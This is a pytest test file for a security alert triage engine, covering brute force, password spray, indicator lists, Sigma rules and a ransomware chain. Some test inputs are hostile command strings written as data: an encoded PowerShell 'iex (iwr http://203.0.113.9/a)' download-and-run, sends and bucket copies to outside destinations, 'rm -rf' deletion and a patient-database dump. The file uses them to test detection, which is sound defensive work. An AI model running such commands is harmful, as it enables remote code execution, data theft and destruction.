from base64 import b64encode

import pytest
from msgspec import structs

from foundation.errors import InputError
from rules.sigma.detections import Detections
from tests.support import WEB, pc, trifle
from tests.triage.engine.scripted import (
    CORE,
    DAY,
    HIGH,
    HOUR,
    Scripted,
    cloud,
    portal_logon,
    remote_desktop,
    rule,
    run,
    word,
)
from triage.engine.site import Site
from triage.records import Outcome
from triage.scenarios import alerts
from triage.scenarios.alerts import event


@pytest.fixture
def site(tmp_path):
    return Scripted(tmp_path)


@pytest.mark.parametrize(
    ("body", "reason"),
    [
        (trifle(1, 12), "high_level"),
        (alerts.firewall("203.0.113.1", "10.0.0.2", "Evil", "detected"), "unblocked_ips"),
        (alerts.suricata("ET EXPLOIT x", "203.0.113.1", "10.0.0.2", 1), "unblocked_ips"),
        (alerts.log_cleared("ann"), "logs_cleared"),
        (alerts.protection_off(), "protection_off"),
        (event(1, 13, "A planted field", "web", vulnerability={"cve": "CVE-1"}), "high_level"),
    ],
)
def test_a_grave_alert_notifies_whatever_the_score(site, body, reason):
    decision = site.see(body)
    assert (decision.reason, decision.notified) == (reason, True)


def test_a_vulnerability_and_a_blocked_intrusion_do_not_notify(site):
    assert site.see(alerts.vulnerability("CVE-2026-1")).reason == "posture"
    assert site.see(alerts.firewall("203.0.113.1", "10.0.0.2", "Evil", "dropped")).reason != "unblocked_ips"


def test_an_everyday_intrusion_signature_says_nothing_for_another(site):
    usual, other = (alerts.suricata(f"ET POLICY {name}", "203.0.113.1", "10.0.0.2", 1) for name in ("Usual", "Other"))
    assert site.daily(usual)[-1].outcome in (Outcome.LIST, Outcome.JOIN)
    assert site.see(other, at=8 * DAY).notified


def test_mass_file_change_breaks_through_routine_and_churn(site):
    names = [(day, f"/srv/ward/docs/{word(100 * day + n)}") for day in range(9) for n in range(80 if day == 8 else 4)]
    decisions = site.all([(alerts.file_changed(name), WEB, day * DAY + n) for n, (day, name) in enumerate(names)])
    assert (decisions[-80].reason, decisions[-1].reason) == ("routine", "mass_file_change")
    assert any(each.notified for each in decisions[-80:])


def attempts(source, failures, start=0, gap=1, success_from=None):
    entries = [(portal_logon(source, False), WEB, start + n * gap) for n in range(failures)]
    return entries + [(portal_logon(success_from, True), pc(1), start + failures * gap)] * bool(success_from)


@pytest.mark.parametrize(
    ("failures", "gap", "success_from", "expected"),
    [(5, 1, "10.7.7.7", True), (5, 3000, "10.7.7.7", True), (4, 1, "10.7.7.7", False), (5, 1, "10.7.7.8", False)],
    ids=["five", "slowly", "four", "another origin"],
)
def test_failures_and_then_a_success_notify_for_an_unknown_vendor(site, failures, gap, success_from, expected):
    success = site.all(attempts("10.7.7.7", failures, 0, gap, success_from))[-1]
    assert (success.reason == "logon_after_failures" and success.notified) == expected


def test_more_typos_are_allowed_where_the_account_comes_from_every_day(site):
    site.daily(portal_logon("10.7.7.7", True), [pc(1)])
    runs = [site.all(attempts("10.7.7.7", count, day * DAY, 1, "10.7.7.7")) for day, count in ((8, 9), (9, 10))]
    assert [run[-1].reason for run in runs] == ["routine", "logon_after_failures"]


def test_a_logon_after_failures_notifies_however_often_it_happens(site):
    assert all(site.all(attempts("10.7.7.7", 10, day * DAY, 1, "10.7.7.7"))[-1].notified for day in range(7))


@pytest.mark.parametrize(("gap", "reason"), [(300, "brute_force"), (700, "unfamiliar")])
def test_brute_force_is_twelve_failures_without_a_long_pause(site, gap, reason):
    assert [each.reason for each in site.all(attempts("10.7.7.7", 12, gap=gap))[-2:]] == ["unfamiliar", reason]


def test_one_attempt_that_trips_two_rules_counts_once(site):
    bodies = portal_logon("10.7.7.7", False), alerts.ssh_brute_force("10.7.7.7")
    assert "brute_force" not in {each.reason for each in site.all([(b, WEB, n) for n in range(11) for b in bodies])}


def test_daily_guessing_from_outside_is_listed_but_hides_none_from_inside(site):
    days = [site.all(attempts(f"203.0.113.{day}", 15, day * DAY)) for day in range(8)]
    assert (days[-1][-1].reason, days[-1][-1].forwarded) == ("brute_force", True)
    assert [any(each.notified for each in day) for day in (days[0], days[-1])] == [True, False]
    assert any(each.notified for each in site.all(attempts("10.7.7.7", 15, 8 * DAY)))


def test_evasion_that_is_new_to_a_core_asset_notifies(tmp_path):
    site, evasion = Scripted(tmp_path, **CORE), event(120005, 3, "A timer was set", "custom", ["Defense Evasion"])
    site.daily(evasion, [pc(n) for n in range(4)])
    assert [site.see(evasion, host, 8 * DAY).reason for host in (pc(9), WEB)] == ["routine", "new_on_core"]


def test_a_confirmed_host_and_source_are_forwarded_for_a_day(site):
    site.judge(site.see(alerts.web_scan("203.0.113.9"), score=HIGH).incident, "threat")
    chatter = site.see(alerts.antivirus_update(), at=2 * HOUR)
    assert (chatter.reason, chatter.incident, chatter.notified) == ("confirmed_host", 1, False)
    source = site.see(alerts.web_error("203.0.113.9"), pc(1), 2 * HOUR + 100)
    assert (source.reason, source.notified) == ("confirmed_source", True)
    site.all([(alerts.antivirus_update(), pc(2), DAY + n) for n in (100, 200)])
    assert site.see(alerts.antivirus_update(), at=DAY + 2 * HOUR).reason == "low_score"


def test_a_ransomware_chain_of_everyday_alerts_after_quiet_weeks(site):
    quiet = []
    for day in range(14):
        for n in range(12):
            bodies = [alerts.windows_logon(f"user{n}"), alerts.new_service("Updater", r"C:\\Program Files\\U\\u.exe")]
            bodies += [remote_desktop("admin")] * (n % 4 == day % 4)
            quiet += [(body, pc(n), day * DAY + 3000 * n + k) for k, body in enumerate(bodies)]
    assert not any(decision.forwarded for decision in site.all(quiet)[-100:])
    chain = [
        remote_desktop("admin", "10.30.0.77"),
        alerts.new_service("Updater", r"C:\\Windows\\Temp\\u.exe"),
        alerts.protection_off(),
        alerts.log_cleared("admin"),
    ]
    decisions = site.all([(body, pc(3), 14 * DAY + 120 * n) for n, body in enumerate(chain)])
    assert {each.incident for each in decisions} == {decisions[-1].incident}
    assert [(each.reason, each.notified) for each in decisions[2:]] == [
        ("protection_off", True),
        ("logs_cleared", True),
    ]


SHA = "ab" * 32
LISTS = {
    "cdb": f'203.0.113.5:\n"2001:db8::5":bad\n198.51.100.:\nevil.example:x\n{SHA}:malware\n',
    "text": f"\ufeff# feed\r\n203.0.113.5\r\n2001:DB8::5\r\n198.51.100.0/24\r\n\r\nevil[.]example\r\n{SHA.upper()}\r\n",
    "csv": "Feed of today;\ntype;Indicator\n"
    + "".join(f"ip;{v}\n" for v in ("203.0.113.5", "2001:db8::5", "198.51.100.0/24", "evil.example", SHA)),
}


@pytest.mark.parametrize("content", LISTS.values(), ids=LISTS)
def test_indicator_lists(tmp_path, content):
    site = Scripted(tmp_path, {"list": content}, indicators=["list"])
    bodies = [
        *map(alerts.web_error, ("203.0.113.5", "2001:db8:0::5", "198.51.100.7")),
        alerts.windows(1, 3, "DNS", 22, queryName="a.Evil.example"),
        alerts.windows(1, 3, "Run", 1, hashes=f"MD5=0,SHA256={SHA.upper()}"),
        alerts.windows(1, 3, "DNS", 22, queryName="notevil.example"),
    ]
    found = [site.see(body, pc(n)).reason.removeprefix("indicator:") for n, body in enumerate(bodies)]
    assert found == ["203.0.113.5", "2001:db8::5", "198.51.100.0/24", "evil.example", SHA, "unfamiliar"]
    assert "evil.example is on an indicator list" in site.reasons(site.store.alerts.get(4))


def test_a_list_is_reloaded_and_a_bad_one_names_its_line(tmp_path):
    site = Scripted(tmp_path, {"list": "203.0.113.5\n"}, indicators=["list"])
    (tmp_path / "list").write_text("203.0.113.66\n")
    assert [change.name for _ in range(2) for change in site.site.reload()] == ["indicators"]
    assert site.see(alerts.web_error("203.0.113.66")).reason == "indicator:203.0.113.66"
    with pytest.raises(InputError, match="list, line 2"):
        Scripted(tmp_path, {"list": "203.0.113.5\n203.0.113.999\n"}, indicators=["list"])


def test_a_high_level_does_not_become_usual_behind_a_site_rule(tmp_path):
    site = Scripted(tmp_path, **rule("lab", host="web-1", rule_id=110001))
    assert {each.reason for each in site.daily(trifle(1, 12))} == {"suppress_rule:lab"}
    assert site.see(trifle(1, 12), pc(1), 8 * DAY).notified


def test_a_mass_change_notifies_under_a_rule_of_level_twelve_that_fires_daily(site):
    def changed(number):
        body = alerts.file_changed(f"/srv/ward/docs/{word(number)}")
        return body | {"rule": body["rule"] | {"level": 12}}

    site.all([(changed(10 * day + n), WEB, day * DAY + 900 * n) for day in range(10) for n in range(6)])
    burst = site.all([(changed(1000 + n), WEB, 10 * DAY + n / 2) for n in range(300)])
    assert next(each.reason for each in burst if each.notified) == "mass_file_change"
    assert len({each.incident for each in burst}) == 1
    assert sum(each.notified for each in burst) <= 2


def test_a_daily_burst_that_nobody_answers_never_becomes_routine(site):
    export = event(120010, 3, "Record exported", "custom", srcuser="ann")
    days = [site.all([(export, WEB, day * DAY + 2 * n) for n in range(60)]) for day in range(9)]
    assert [sum(each.notified for each in day) for day in days] == [1] + [0] * 8
    assert {each.incident for each in days[-1]} == {1}


@pytest.mark.parametrize(("operation", "notifies"), [("FileDownloaded", True), ("FileSyncDownloadedFull", False)])
def test_a_burst_of_downloads_notifies_where_only_the_operation_says_what_they_are(site, operation, notifies):
    call = {"Operation": operation, "UserId": "ann@hospital.example", "Workload": "SharePoint"}
    download = event(91537, 3, "Office 365: a file operation.", "office365", integration="office365", office365=call)
    assert not site.daily(download)[-1].forwarded
    burst = site.all([(download, WEB, 9 * DAY + 2 * n) for n in range(60)])
    assert [each.reason for each in burst if each.notified] == ["burst"] * notifies


@pytest.mark.parametrize(("logon_type", "listed"), [("2", 4), ("7", 4), ("3", 0)])
def test_a_high_score_only_lists_a_few_wrong_passwords_at_the_keyboard(site, logon_type, listed):
    details = {"targetUserName": "ann", "logonType": logon_type, "ipAddress": "127.0.0.1", "processName": "svchost.exe"}
    typo = alerts.windows(60122, 5, "Logon failure.", 4625, "windows_security authentication_failed", **details)
    tries = site.all([(typo, pc(1), 10 * n) for n in range(listed + 1)], HIGH)
    assert [each.outcome for each in tries] == [Outcome.LIST] * listed + [Outcome.NOTIFY]


def test_a_job_that_deletes_at_another_hour_and_in_bulk_notifies(site):
    def job(start, count):
        return site.all([(cloud("backup", "DeleteSnapshot"), WEB, start + 2 * n) for n in range(count)])

    assert not [job(day * DAY + HOUR, 12) for day in range(12)][-1][-1].forwarded
    attack = job(11 * DAY + 15 * HOUR, 60)
    assert {each.incident for each in attack} == {next(each.incident for each in attack if each.notified)}


def test_a_spray_is_many_accounts_from_one_origin_however_few_the_tries(site):
    def failure(user):
        return event(
            120002, 3, "Gatekeeper: login failure", "gatekeeper", srcuser=user, srcip="10.7.7.7", outcome="failure"
        )

    spray = site.all([(failure(word(n)), pc(n), 1200 * n) for n in range(4)])
    assert [each.reason for each in spray] == ["unfamiliar"] * 3 + ["password_spray"]
    assert len({each.incident for each in spray}) == 1


def settle(site, command):
    """Two weeks of a job, whose argument is new each time."""
    runs = [(run(command.format(word(10 * day + n))), WEB, day * DAY + n * HOUR) for day in range(14) for n in range(6)]
    assert site.all(runs)[-1].reason == "routine"


@pytest.mark.parametrize(
    ("usual", "new", "outcome", "finding"),
    [
        ("send D:\\in\\{}.bin 10.20.0.4", "send D:\\in\\all.bin 203.0.113.9", Outcome.NOTIFY, "new_target"),
        ("rm -rf /srv/cache/{}", "rm -rf /srv/images", Outcome.NOTIFY, "new_target"),
        ("put /in/{} s3://ours/in", "put /in/all s3://theirs/in", Outcome.NOTIFY, "new_target"),
        ("put /in/{} s3://ours/in", "put /in/all s3://ours/in", Outcome.SUPPRESS, "unfamiliar"),
        ("convert -q /in/{} --keep", "convert -q /in/all --other", Outcome.LIST, "unfamiliar"),
        ("convert -q /in/{} --keep", "convert -q /in/all --keep", Outcome.SUPPRESS, "unfamiliar"),
    ],
    ids=["destination", "deletion", "bucket", "the usual bucket", "switch", "the churning argument"],
)
def test_one_argument_that_churns_covers_no_other(site, usual, new, outcome, finding):
    settle(site, usual)
    decision = site.see(run(new), at=14 * DAY)
    assert decision.outcome is outcome
    assert finding in {each.name for each in decision.findings}


def test_the_unanswered_card_of_a_backup_does_not_speak_for_another_bucket(site):
    backups = site.daily(run("rclone copy /srv/records vault:ours/records"))
    assert [each.notified for each in backups] == [True] + [False] * 7
    assert site.see(run("rclone copy /srv/records vault:theirs/records"), at=8 * DAY).notified


def test_an_encoded_wrapper_with_a_new_serial_number_each_day_becomes_routine(site):
    def wrapper(script):
        return run(f"powershell -EncodedCommand {b64encode(script.encode('utf-16-le')).decode()}")

    days = [(wrapper(f"New-Item -Name job-tmp-{17756244 + 9973 * day}"), WEB, day * DAY) for day in range(8)]
    site.judge(site.all(days[:2])[0].incident, "false_alarm")
    assert site.all(days[2:])[-1].reason == "routine"
    assert site.see(wrapper("iex (iwr http://203.0.113.9/a)"), at=8 * DAY).notified


def test_new_behaviour_with_a_tactic_is_news_once_for_the_site_and_only_in_a_settled_source(site):
    def timer(number, tactics=("Persistence",), source="custom"):
        return event(120100 + number, 3, f"Timer {word(number)} was set", source, list(tactics))

    assert site.daily(timer(0))[0].outcome is Outcome.LIST
    rollout = site.all([(timer(1), pc(n), 8 * DAY + 3000 * n) for n in range(12)])
    assert [(each.reason, each.incident) for each in rollout if each.notified] == [
        ("new_behaviour", rollout[-1].incident)
    ]
    assert site.see(timer(2, tactics=()), at=9 * DAY).outcome is Outcome.LIST
    assert site.see(timer(3, source="another_vendor"), pc(20), 9 * DAY).outcome is Outcome.LIST


SIGMA = """
title: Odd tool
id: 6f0c2f4e-3d0b-4c57-9d2e-0a1b2c3d4e5f
author: A test
level: high
logsource: {product: linux, category: process_creation}
detection: {found: {CommandLine|contains: frobnicate}, condition: found}
"""


def test_a_sigma_rule_of_high_level_notifies_and_names_its_author(tmp_path):
    site = Scripted(tmp_path, {"odd.yml": SIGMA}, sigma=["odd.yml"])
    decision = site.see(alerts.sudo("ann", "/bin/tool frobnicate"))
    assert (decision.reason, decision.notified, decision.findings[0].author) == ("sigma", True, "A test")


def test_a_sigma_rule_that_arrives_does_not_wake_what_was_routine(tmp_path):
    Scripted(tmp_path).daily(alerts.sudo("ann", "/bin/tool frobnicate"))
    site = Scripted(tmp_path, {"odd.yml": SIGMA}, sigma=["odd.yml"])
    later = site.daily(alerts.sudo("ann", "/bin/tool frobnicate"), days=range(8, 16))
    assert [each.outcome for each in later] == [Outcome.LIST] * 3 + [Outcome.SUPPRESS] * 5


def test_a_critical_sigma_rule_that_arrives_tells_once_of_what_was_routine(tmp_path):
    implant = alerts.sudo("ann", "/bin/tool frobnicate")
    Scripted(tmp_path).daily(implant)
    site = Scripted(tmp_path, {"odd.yml": SIGMA.replace("high", "critical")}, sigma=["odd.yml"])
    assert [each.outcome for each in site.daily(implant, days=range(8, 14))] == [Outcome.NOTIFY] + [Outcome.JOIN] * 5


def test_an_own_rule_that_comes_with_an_upgrade_tells_once_of_what_was_routine(tmp_path, monkeypatch):
    dump, before = alerts.sudo("ann", "/usr/bin/mysqldump -u root ehr patients"), Scripted(tmp_path)
    without_rules = structs.replace(before.site.knowledge, detections=Detections([]))
    with monkeypatch.context() as patch:
        patch.setattr(Site, "knowledge", without_rules)
        assert before.daily(dump)[-1].reason == "routine"
    later = Scripted(tmp_path).daily(dump, days=range(8, 16))
    assert later[0].reason == "records_leaving"
    assert [each.outcome for each in later] == [Outcome.NOTIFY] + [Outcome.JOIN] * 7


def test_a_verdict_that_recorded_no_findings_still_says_that_its_alert_is_not_new(tmp_path):
    site, survey = Scripted(tmp_path), run("whoami /all")
    site.daily(run("notepad"))
    first = site.see(survey, at=8 * DAY)
    assert (first.reason, bool(first.findings[0].rule_id)) == ("new_behaviour", True)
    site.judge(first.incident, "false_alarm")
    # As release 0.2.0 stored it.
    site.store.write("UPDATE actions SET scope = json_remove(scope, '$.findings')")
    assert Scripted(tmp_path).see(survey, at=8 * DAY + HOUR).reason == "cleared"


def test_a_sigma_rule_that_arrives_reopens_what_was_cleared_without_it(tmp_path):
    implant, before = alerts.sudo("ann", "/bin/tool frobnicate"), Scripted(tmp_path)
    before.judge(before.see(implant, score=HIGH).incident, "false_alarm")
    assert Scripted(tmp_path, {"odd.yml": SIGMA}, sigma=["odd.yml"]).see(implant, at=HOUR).notified


@pytest.mark.parametrize(
    ("findings", "reason"), [("", "logs_cleared"), (", findings: [Logs cleared]", "suppress_rule:lab")]
)
def test_a_rule_excuses_a_strong_finding_only_by_naming_it(tmp_path, findings, reason):
    settings = rule("lab", host="web-1")
    settings["files"]["rules.yaml"] = settings["files"]["rules.yaml"].replace(", owner", f"{findings}, owner")
    site = Scripted(tmp_path, **settings)
    assert site.see(trifle(1), score=HIGH).reason == "suppress_rule:lab"
    assert site.see(alerts.log_cleared("ann")).reason == reason
    assert site.see(alerts.protection_off()).reason == "protection_off"


def test_a_grave_rule_from_inside_is_never_on_the_noise_list(site):
    assert site.see(alerts.ssh_brute_force("10.7.7.7")).forwarded
